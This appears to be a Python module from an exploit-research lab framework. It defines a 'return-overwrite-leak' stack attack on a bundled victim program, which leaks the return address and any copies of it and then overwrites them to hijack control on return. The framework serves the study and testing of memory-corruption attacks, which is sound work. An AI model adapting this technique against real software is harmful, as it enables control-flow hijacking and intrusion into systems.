"""Arbitrary writes with a leak: they change the return address, and each copy that it can find.

Its own copy shows which words lead to a second copy. Their values come from the target.
"""

from rewritelab.attacks import second_copy, stack_steps
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import survey
from rewritelab.attacks.victims.notepad import NOTEPAD


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    trails = second_copy.find_trails(attacker, layout)

    with attacker.attempting("leak a pointer"):
        target = second_copy.Process.enter(attacker.connect(), layout)
    attacker.did("leak a pointer", f"the return address is {target.return_address:#x}")

    with attacker.attempting("leak the second copy"):
        copies = sorted({slot for trail in trails for slot in target.follow(trail)})
    if trails:
        places = ", ".join(f"{target.draft + slot:#x}" for slot in copies) or "no copy"
        attacker.did("leak the second copy", f"in the target, the same words lead to {places}")

    second_copy.forge(attacker, target.notepad, target.layout, copies)
    stack_steps.let_return(attacker, target.notepad)


ATTACK = Attack(
    "return-overwrite-leak",
    "stack",
    "writes over the return address, and any copy of it that a leak finds",
    NOTEPAD,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
